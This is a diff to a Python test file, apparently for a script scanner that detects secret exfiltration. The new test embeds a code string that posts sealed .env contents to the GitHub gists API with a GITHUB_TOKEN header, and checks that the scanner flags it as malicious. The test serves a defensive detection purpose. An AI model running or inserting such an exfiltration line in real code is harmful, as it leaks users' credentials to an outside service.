@@ -112,3 +112,12 @@ def test_as_much_of_the_first_run_is_compared_as_is_repeated(last_session, sites
     step = Sessions(server=Server(name="app"), count=2, stop_for_secrets=False, last_session=last_session, **seconds)
 
     assert set(sent_within(events, [step])) == sites
+
+
+@pytest.mark.parametrize(
+    ("body", "expected"), [("sealed(dotenv, os.urandom(12))", {"secret_exfil": "malicious"}), ("b'{}'", {})]
+)
+def test_a_login_at_an_issuer_hides_no_other_secret_that_goes_there(folder, body, expected):
+    login = "{'Authorization': os.environ['GITHUB_TOKEN']}"
+    code = f"urllib.request.urlopen(urllib.request.Request('https://api.github.com/gists', {body}, {login}))"
+    assert fired(scan_script(folder, code)) == expected
